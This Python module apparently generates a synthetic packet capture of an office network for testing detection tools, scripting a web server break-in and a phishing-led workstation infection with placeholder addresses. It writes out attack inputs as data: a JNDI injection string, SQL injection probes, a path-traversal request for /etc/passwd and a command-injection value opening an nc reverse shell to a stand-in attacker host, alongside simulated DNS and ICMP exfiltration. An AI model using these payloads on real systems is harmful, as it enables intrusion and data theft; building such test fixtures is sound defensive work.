"""An hour in a small office, in which a web server is broken into and a workstation infected.

Outside addresses are from the documentation ranges (RFC 5737), names are reserved ones (RFC 2606),
and the "malware" is a file header followed by zeros.
"""

import base64
import struct
from datetime import UTC, datetime
from http import HTTPStatus

from linsang.sample.messages import DNS_A, DNS_TXT, TLS_1_0
from linsang.sample.network import Network

_START = datetime(2025, 3, 11, 9, 0, tzinfo=UTC)
_MINUTE = 60

_RESOLVER = "10.0.0.53"
_WEB_SERVER = "10.0.10.80"
_PRINTER = "10.0.10.9"
_WORKSTATIONS = [f"10.0.20.{host}" for host in (11, 14, 17, 23, 31, 42)]
_VICTIM = "10.0.20.23"
_ATTACKER = "203.0.113.66"

_SECURE_SITES = {
    "mail.example.com": "192.0.2.25",
    "docs.example.com": "192.0.2.30",
    "chat.example.net": "192.0.2.77",
    "cdn.example.net": "198.51.100.12",
    "search.example": "198.51.100.40",
}
_PLAIN_SITES = {
    "intranet.corp.test": "10.0.10.20",
    "news.example.org": "192.0.2.140",
    "weather.example": "198.51.100.88",
}
_OTHER_SITES = {
    "packages.example.org": "192.0.2.200",
    "payroll.example.net": "198.51.100.150",
    "checkip.example": "198.51.100.7",
    "invoices-online.test": "203.0.113.140",
    "sync.cloud-metrics.test": "203.0.113.201",
}


def sample_capture() -> bytes:
    """A pcap file; the same bytes every time."""
    network = Network(_START.timestamp(), _RESOLVER, _SECURE_SITES | _PLAIN_SITES | _OTHER_SITES)
    _office_work(network)
    _bad_habits(network)
    _break_in(network, 8 * _MINUTE)
    _infection(network, 27 * _MINUTE)
    return network.capture.to_pcap()


def _office_work(network: Network) -> None:
    random = network.random
    for client in _WORKSTATIONS:
        time = random.uniform(0, 30)
        while time < 60 * _MINUTE:
            if random.random() < 0.65:
                site = random.choice(list(_SECURE_SITES))
                sent, received = random.randint(300, 1200), random.randint(600, 7000)
                network.talk_tls(time, client, site, sent=sent, received=received)
            else:
                site = random.choice(list(_PLAIN_SITES))
                path = random.choice(["/", "/today", "/about", f"/page/{random.randint(1, 99)}"])
                page = b"<html><body>%s</body></html>\n" % (b"<p>News.</p>" * random.randint(9, 99))
                network.fetch(time, client, site + path, body=page)
            time += random.expovariate(1 / 55)
    for visit in range(40):
        visitor = f"198.51.100.{random.randint(160, 250)}"
        network.fetch(visit * 90 + 7, visitor, f"{_WEB_SERVER}/product?id={random.randint(1, 40)}")
    for check in range(12):
        network.ping(check * 5 * _MINUTE + 3, "10.0.0.10", _WEB_SERVER, check, 56)


def _bad_habits(network: Network) -> None:
    """Harmless in themselves, and what most of a real queue is made of."""
    login = {"Authorization": "Basic " + base64.b64encode(b"admin:printer").decode()}
    for minute in (3, 19, 48):
        network.fetch(minute * _MINUTE, _WORKSTATIONS[0], f"{_PRINTER}/status", headers=login)
    for minute in (5, 20, 35, 50):
        url = "packages.example.org/index.txt"
        network.fetch(minute * _MINUTE, _WORKSTATIONS[5], url, agent="curl/8.5.0")
    for minute in (14, 41):
        client, site = _WORKSTATIONS[2], "payroll.example.net"
        network.talk_tls(minute * _MINUTE, client, site, sent=700, received=4000, version=TLS_1_0)


def _break_in(network: Network, start: float) -> None:
    """A scan, probes of the web application, an injected command, and a shell that calls back."""
    for number, port in enumerate([*range(20, 26), *range(8000, 8030), 110, 139, 445, 3306, 3389]):
        network.connect(start + number * 0.1, _ATTACKER, _WEB_SERVER, port).refuse()

    def probe(delay: float, path: str, status: HTTPStatus, agent: str, body: bytes = b"") -> None:
        url = _WEB_SERVER + path
        network.fetch(start + delay, _ATTACKER, url, agent=agent, status=status, body=body)

    script, sqlmap = "python-requests/2.32.3", "sqlmap/1.8"
    for number, path in enumerate(["/.env", "/.git/config", "/backup/.env", "/admin/"]):
        probe(70 + number * 4, path, HTTPStatus.NOT_FOUND, script)
    probe(150, "/", HTTPStatus.OK, "${jndi:ldap://203.0.113.66/a}")
    for columns in range(1, 7):
        path = f"/product?id=1%20UNION%20SELECT%20{','.join(['NULL'] * columns)}--"
        probe(240 + columns * 9, path, HTTPStatus.INTERNAL_SERVER_ERROR, sqlmap)
    users = b"root:x:0:0:root:/root:/bin/bash\nwww-data:x:33:33::/var/www:/usr/sbin/nologin\n"
    probe(420, "/download?file=../../../../etc/passwd", HTTPStatus.OK, script, users)
    command = "/tools/ping?host=localhost%3Bnc%20203.0.113.66%204444%20-e%20/bin/sh"
    probe(600, command, HTTPStatus.OK, script)

    shell = network.connect(start + 601, _WEB_SERVER, _ATTACKER, 4444).accept()
    for typed, shown in (
        (b"id\n", b"uid=33(www-data) gid=33(www-data) groups=33(www-data)\n"),
        (b"ls /var/www\n", b"html\nstaff-addresses.csv\n"),
    ):
        shell.time += 6
        shell.respond(typed)
        shell.request(shown)
    shell.close()


def _infection(network: Network, start: float) -> None:
    """A phishing page, a download, beacons, a look around, and data leaving by DNS and ICMP."""
    random = network.random
    network.fetch(start, _VICTIM, "invoices-online.test/view/4471")
    form = b"user=accounts%40corp.test&password=not-a-real-one"
    network.fetch(start + 25, _VICTIM, "invoices-online.test/login", form=form)

    powershell = "Mozilla/5.0 (Windows NT 10.0; en-GB) WindowsPowerShell/5.1.19041"
    program = (b"MZ".ljust(0x3C, b"\0") + struct.pack("<I", 0x40) + b"PE\0\0").ljust(6000, b"\0")
    url, disguise = "203.0.113.140/images/logo.png", "image/png"
    network.fetch(start + 95, _VICTIM, url, agent=powershell, content_type=disguise, body=program)
    network.fetch(start + 110, _VICTIM, "checkip.example/", body=b"192.0.2.1\n")

    for number in range(24):
        name = "".join(random.choices("bcdfghjklmnpqrstvwxz", k=14)) + ".test"
        network.look_up(start + 120 + number * 0.7, _VICTIM, name, DNS_A, None)
    for number in range(15):
        time = start + 150 + number * 2 * _MINUTE + random.uniform(-4, 4)
        site = "sync.cloud-metrics.test"
        network.talk_tls(time, _VICTIM, site, sent=240, received=90, self_signed_as="localhost")

    for host in range(1, 41):
        network.connect(start + 9 * _MINUTE + host * 0.2, _VICTIM, f"10.0.10.{host}", 445).refuse()
    for number in range(18):
        name = f"{base64.b32encode(random.randbytes(35)).decode().lower()}.d.cloud-metrics.test"
        network.look_up(start + 18 * _MINUTE + number * 14, _VICTIM, name, DNS_TXT, "ok")
    for number in range(5):
        network.ping(start + 26 * _MINUTE + number * 20, _VICTIM, "203.0.113.201", number, 1200)
